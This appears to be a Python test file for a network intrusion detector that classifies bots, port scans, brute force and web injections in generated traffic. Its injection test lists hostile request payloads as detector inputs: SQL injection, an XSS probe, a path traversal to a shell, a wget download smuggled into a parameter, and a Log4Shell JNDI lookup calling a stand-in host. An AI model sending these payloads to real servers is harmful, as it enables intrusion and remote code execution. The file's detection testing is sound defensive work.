"""Bots and web attacks, from generated packets to the words of an incident."""

import lzma

import numpy as np
import pytest

from edgedetect_agent.batches.memory import Memory
from edgedetect_agent.detectors.interface import Surroundings
from edgedetect_agent.features.columns import COLUMNS, HEADER_COLUMNS
from edgedetect_agent.features.signs.injection import judge_request
from edgedetect_agent.features.signs.spelling import randomness
from edgedetect_agent.models import starter
from edgedetect_agent.pipeline.pipeline import Pipeline
from edgedetect_lab import traffic
from edgedetect_lab.starter import demo, overlay, sign_study
from edgedetect_lab.starter.judge import incidents
from edgedetect_lab.starter.observe import observe, scan
from edgedetect_lab.starter.plays import play
from edgedetect_lab.starter.recipe import HEADER_MODEL_PATH
from edgedetect_lab.starter.recording import DecodedTraffic
from edgedetect_lab.traffic.catalogue import new_scene
from edgedetect_lab.traffic.exchanges import Turn, ends, probe
from edgedetect_lab.traffic.named import visits
from edgedetect_lab.traffic.named.visits import Server
from edgedetect_lab.traffic.packets import ACK, FIN, address
from edgedetect_shared.model.classes import BENIGN, BOT
from edgedetect_shared.model.training import train
from edgedetect_shared.model.widening import widened_model

SEEDS = range(9_000_000, 9_000_004)


@pytest.fixture(scope="module")
def model():
    return starter.load_detector_model()


@pytest.fixture(scope="module")
def header_model():
    return starter.load_detector_model(HEADER_MODEL_PATH)


def check_ins(name, port, count, period=60):
    """A gadget's calls to one server, and the gadget's address."""
    scene = new_scene("check-ins", 0, ipv6=False)
    gadget, server = scene.local(), Server(scene.remote(), port, name)
    visits.find(scene, gadget, server)
    visits.call(scene, gadget, server, visits.periodic(scene, count, period, 0), [Turn(40, 20)])
    return DecodedTraffic.of(scene.traffic()), address(int(gadget[0]))


def bots(model, recording):
    return [each for each in scan(model, recording) if each.category == "Bot"]


@pytest.mark.slow
def test_most_fresh_plays_of_every_attack_are_found(model):
    found = [
        [sign_study.is_raised(model, name, seed) for seed in SEEDS]
        for name in traffic.NAMED_ATTACK_SCENARIOS
    ]
    assert np.mean(found) >= 0.75
    assert all(map(any, found))


@pytest.mark.parametrize("name", traffic.NAMED_BENIGN_SCENARIOS)
def test_look_alikes_are_no_bots_and_no_web_attacks(model, name):
    raised = [incidents(model, observe(traffic.generate(name, seed))) for seed in SEEDS]
    assert not {"Bot", "WebAttack"} & {each.category for found in raised for each in found}


def test_the_reason_gives_the_signs_and_the_fleet_is_told_no_name(model):
    overlaid, _ = overlay.after_history(
        sign_study.quiet_gadget(), *check_ins("someone.duckdns.org", 7443, 121)
    )
    (incident,) = bots(model, overlaid)
    signs = ": new for this device; dynamic DNS; an unusual port; every 60 s for 2 h"
    assert incident.reason.endswith(signs) and "someone.duckdns.org" in incident.reason
    assert incident.fleet_reason.endswith(signs) and "duckdns" not in incident.fleet_reason


def test_the_same_calls_are_a_bot_only_when_they_are_new_to_the_device(model):
    calls, gadget = check_ins("api.lumi-garden.net", 7443, 60)
    assert not bots(model, calls)
    assert bots(model, overlay.after_history(sign_study.quiet_gadget(), calls, gadget)[0])
    always, _ = check_ins("api.lumi-garden.net", 7443, 4 * 24 * 6, period=600)
    assert not bots(model, always)
    # Its cloud moves to another domain, and keeps its port.
    moved = check_ins("api.lumi-forest.net", 7443, 60)
    assert not bots(model, overlay.after_history(always, *moved)[0])


@pytest.mark.parametrize("name", ["reverse-lookups", "blocklist-lookups"])
def test_look_ups_that_are_meant_to_fail_are_quiet_with_a_first_model_too(header_model, name):
    plays = [DecodedTraffic.of(traffic.generate(name, seed)) for seed in SEEDS]
    assert not any(incidents(header_model, observe(each)) for each in plays)
    unnamed = [each.with_records(each.packets) for each in plays]
    assert any(incidents(header_model, observe(each)) for each in unnamed)


@pytest.mark.parametrize("file", ["reverse_lookups.pcap", "blocklist_lookups.pcap"])
def test_the_reported_look_ups_are_quiet(model, data, file):
    pipeline = Pipeline(Surroundings(model))
    assert not pipeline.scan(pipeline.new_decoder().read(data / "field" / file))


@pytest.mark.parametrize("used_before", [False, True])
def test_a_server_that_closes_stale_connections_behind_nat_is_no_scan(model, used_before):
    scene = new_scene("stale", 0, ipv6=False)
    gateway, server = scene.remote(), Server(scene.remote(), 7533)
    if used_before:
        visits.call(scene, gateway, server, np.zeros(1), [Turn(40, 20)])
    stale = ends(scene, 40, server.host, gateway, 8_000 + 37 * np.arange(40), sport=server.port)
    probe(scene, stale, 600 + np.arange(40.0), refused=True, flags=FIN | ACK)
    raised = [each.category for each in incidents(model, observe(scene.traffic()))]
    assert raised == ([] if used_before else ["PortScan"])


def test_rows_without_signs_are_scored_as_by_the_model_of_headers(model, header_model):
    rows, _ = starter.check_rows(header_model)
    assert np.isnan(rows[:, len(HEADER_COLUMNS) :]).all()
    for each in (rows, np.nan_to_num(rows)):
        np.testing.assert_allclose(
            model.probabilities(each), header_model.probabilities(rows), atol=2e-3
        )


def test_a_first_model_rehearses_no_row_that_only_signs_explain(model, header_model):
    assert len(starter.rehearsal(header_model)[0]) < len(starter.rehearsal(model)[0])
    rows, labels = starter.rehearsal(header_model)
    assert rows.shape[1] == len(COLUMNS)
    assert np.mean((header_model.predict(rows) == BENIGN) == (labels == BENIGN)) > 0.97


@pytest.mark.parametrize(
    ("site", "category", "name"),
    [
        (0, "Bot", "kitchen-cam"),
        (1, "Tunnel", "office-printer"),
        (2, "WebAttack", "guest-laptop"),
        (3, "Mining", "media-box"),
        (4, "Bot", "front-desk"),
    ],
)
def test_each_demo_site_names_its_compromised_device(cli, tmp_path, site, category, name):
    traffic.write_pcap(tmp_path / "a.pcap", demo.compromised_device(site))
    (line,) = cli("scan", tmp_path / "a.pcap").stdout.splitlines()
    assert f"{category} from {name} (" in line


@pytest.mark.parametrize(
    ("target", "body"),
    [
        (b"/item?id=1%27+OR+%271%27%3D%271", b""),
        (b"/item?id=1/**/UNION/**/SELECT/**/password", b""),
        (b"/find?q=%253Cscript%253Ealert(1)", b""),
        (b"/cgi-bin/.%2e/.%2e/bin/sh", b""),
        (b"/ping", b"host=1.1.1.1;wget+http://192.0.2.1/a"),
        (b"/login", b'{"user": "${jndi:ldap://192.0.2.1/a}"}'),
    ],
)
def test_injections_are_recognised(target, body):
    assert judge_request(target, body) == 1


@pytest.mark.parametrize(
    ("target", "body"),
    [
        (b"/find?q=o%27brien+and+sons", b""),
        (b"/a;jsessionid=1?id=4&type=ls", b""),
        (b"/query?q=SELECT+mean(v)+FROM+t+WHERE+(h='a')+AND+1=1", b""),
        (b"/dav/page.html", b"<html><script>alert(1)</script>"),
        (b"/upload", b"\x00\x01;id;"),
        (b"/" + b"(" * 100_000, b"'" * 512),
    ],
)
def test_ordinary_requests_are_no_injections(target, body):
    assert judge_request(target, body) == 0


def test_injections_among_labelled_values(data):
    table = sign_study.injections(data / "web" / "parameters-train.csv.xz")
    counts = {
        kind.strip(): [int(each) for each in count.split(" of ")]
        for _, kind, count, _ in (line.split("|") for line in table.splitlines()[2:])
    }
    assert counts["norm"][0] == 0 and counts["sqli"][0] > 0.95 * counts["sqli"][1]


def test_few_popular_domains_look_generated(data):
    names = lzma.decompress((data / "names" / "tranco-top10k.txt.xz").read_bytes()).decode().split()
    assert np.mean([randomness(name) > 70 for name in names]) < 0.03
    assert randomness("qkxjwhdkvz.com") > 90


def test_a_memory_is_bounded_and_keeps_what_is_in_use():
    memory = Memory(8)
    memory.put("used", 1)
    for key in range(100):
        memory.put(key, key)
        assert memory["used"] == 1
    assert sum(memory[key] is not None for key in range(100)) <= 16


def test_a_widened_model_scores_as_before_and_can_learn_from_signs(model, header_model):
    rows, labels = starter.rehearsal()
    wider = widened_model(header_model, model, rows)
    assert starter.can_score(wider) and wider.columns == COLUMNS
    np.testing.assert_allclose(
        wider.probabilities(rows), header_model.probabilities(rows), atol=1e-4
    )
    checks, classes = starter.check_rows()
    named_bots = checks[(classes == BOT) & ~np.isnan(checks[:, -1])]
    assert np.mean(wider.predict(named_bots) == BOT) < 0.2
    assert np.mean(train(wider, rows, labels, epochs=3).predict(named_bots) == BOT) > 0.5


def test_guessing_telnet_passwords_outside_is_no_control_channel(model):
    raised = incidents(model, observe(play("telnet-guessing", 5_000_006)))
    assert {each.category for each in raised} == {"BruteForce"}
